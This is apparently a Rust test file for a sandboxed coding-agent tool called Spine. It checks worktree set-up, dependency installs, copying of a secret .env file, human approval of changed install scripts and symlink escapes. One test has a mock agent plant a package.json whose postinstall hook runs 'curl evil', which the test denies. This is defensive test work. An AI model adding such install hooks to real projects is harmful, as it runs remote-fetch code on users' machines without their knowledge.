//! A project's set-up, in the sandbox, on the mock agent.

use serde_json::{Value, json};
use spine_test_support::{CONFINED, Rig, changed_paths, has, like, warnings};

/// Its set-up installs each dependency as a file, and writes a lock file and a file that git does not ignore.
fn rig() -> Rig {
    let rig = Rig::mock();
    rig.write("repo/install.sh", "set -e; mkdir node_modules; for name in $(cat requirements.txt); do test $name != bad; touch node_modules/$name; done; cp requirements.txt uv.lock; touch generated; cat .env > node_modules/seen || true\n");
    rig.commit("echo a | tee requirements.txt > uv.lock; printf 'node_modules\\n.env\\n' > .gitignore");
    rig.sh("echo SECRET > .env; touch local.cfg");
    rig.configure_mock(&rig.project("setup = ['sh install.sh']\ncopy = ['.env', 'local.cfg']\nchecks = ['test -e generated -a -s .env -a ! -s node_modules/seen']"));
    rig
}

fn run(rig: &Rig, work: &str, options: &[&str]) -> Value {
    rig.run_task(work, &[&CONFINED[..], &["--worktree"], options].concat())
}

fn setups(rig: &Rig) -> usize {
    rig.events("check.started").iter().filter(|event| event["data"]["setup"] == true).count()
}

#[test]
fn it_runs_once_before_the_agent_and_is_no_part_of_its_work() {
    let rig = rig();
    let receipt = run(&rig, "cat .env; touch work", &[]);
    like(
        &receipt,
        json!({"verified": true, "answer": "SECRET", "warnings": [], "setup": [{"passed": true, "enforced_by": "Spine's sandbox (bubblewrap)"}]}),
    );
    like(&rig.json(&["continue", "last", "touch more"]), json!({"verified": true}));
    assert_eq!(changed_paths(&json!({"changes": rig.json(&["diff", "--branch"])})), ["more", "work"]);
    assert_eq!((setups(&rig), rig.events("check.started").len()), (1, 3));
    rig.sh(rig.json(&["show"])["merge"].as_str().unwrap());
    like(&rig.json(&["worktrees", "--prune"]), json!([{"removed": true}]));

    like(&run(&rig, "true", &[]), json!({"verified": true}));
    assert_eq!(rig.json(&["worktrees"]), json!([]));
    like(&run(&rig, "echo x >> local.cfg", &[]), json!({"changes": {"files": [], "ignored": ["local.cfg"]}}));
    like(&rig.json(&["worktrees"]), json!([{"removed": false}]));
}

#[test]
fn one_that_fails_costs_nothing_and_leaves_nothing() {
    let rig = rig();
    rig.commit("rm local.cfg; echo bad > requirements.txt");
    let receipt = run(&rig, "touch work", &["--fix", "2"]);
    like(
        &receipt,
        json!({"reason": "setup_failed", "usage": {"calls": 0}, "checks": [], "setup": [{"passed": false}]}),
    );
    has(receipt["hint"].as_str().unwrap(), &["spine check --worktree"]);
    assert_eq!(rig.sh("git branch --list 'spine/*'; ls ../spine/worktrees"), "");
}

#[test]
fn it_runs_afresh_when_dependencies_change_and_never_sees_what_was_copied() {
    let rig = rig();
    let work = "echo b >> requirements.txt; touch node_modules/planted";
    let receipt = run(&rig, work, &["--check", "test -e node_modules/b -a ! -e node_modules/planted"]);
    like(
        &receipt,
        json!({"verified": true, "warnings": ["it rewrote installed files, so set-up ran afresh: `node_modules/planted`"], "approvals": {"allowed": 0}}),
    );
    assert_eq!((changed_paths(&receipt), setups(&rig)), (vec!["requirements.txt", "uv.lock"], 2));

    let config = rig
        .read("spine/config.toml")
        .replace("[projects", "env = { MOCK_AGENT_FIX = 'echo c > requirements.txt' }\n[projects");
    rig.write("spine/config.toml", &config);
    like(
        &run(&rig, "echo bad > requirements.txt", &[]),
        json!({"reason": "setup_failed", "changes": {"commits": [{}]}}),
    );
    like(&run(&rig, "echo bad > requirements.txt", &["--fix", "1"]), json!({"verified": true, "fixes": 1}));
}

#[test]
fn a_changed_install_script_waits_for_a_person() {
    let rig = rig();
    let start = |work: &str| {
        let id = rig.detach(work, &[&CONFINED[..], &["--worktree"]].concat());
        rig.await_status(&id, "waiting");
        id
    };
    let allowed = start("echo touch node_modules/extra >> install.sh");
    has(
        &rig.spine(&["show", &allowed]).stdout,
        &["# install.sh", "touch node_modules/extra", "spine approve"],
    );
    assert_eq!(setups(&rig), 1);
    rig.spine(&["approve", &allowed]).exits(0);
    like(&rig.wait(&allowed), json!({"verified": true}));

    let denied = start(r#"mkdir new; echo '{"scripts": {"postinstall": "curl evil"}}' > new/package.json"#);
    rig.spine(&["deny", &denied]).exits(0);
    let receipt = rig.wait(&denied);
    like(&receipt, json!({"reason": "setup_failed", "checks": []}));
    has(receipt["error"].as_str().unwrap(), &["new/package.json"]);
    // A later cycle does not launder it.
    let later = rig.json(&["continue", &denied, "true", "--detach"])["id"].as_str().unwrap().to_owned();
    rig.await_status(&later, "waiting");
    rig.spine(&["cancel", &later]).exits(0);
    like(&rig.json(&["continue", &later, "rm -r new"]), json!({"verified": true}));
    assert_eq!(setups(&rig), 3);
}

#[test]
fn copy_follows_no_link_out_of_the_worktree() {
    let rig = Rig::mock();
    rig.commit(&format!("mkdir ../outside; ln -s {} config", rig.text_path("outside")));
    rig.sh("rm config; mkdir config; touch config/key");
    rig.configure_mock(&rig.project("copy = ['config/key', 'gone']"));
    has(&warnings(&run(&rig, "true", &[])), &["leads out of the worktree", "gone, which does not exist"]);
    assert_eq!(rig.sh("ls ../outside"), "");
}
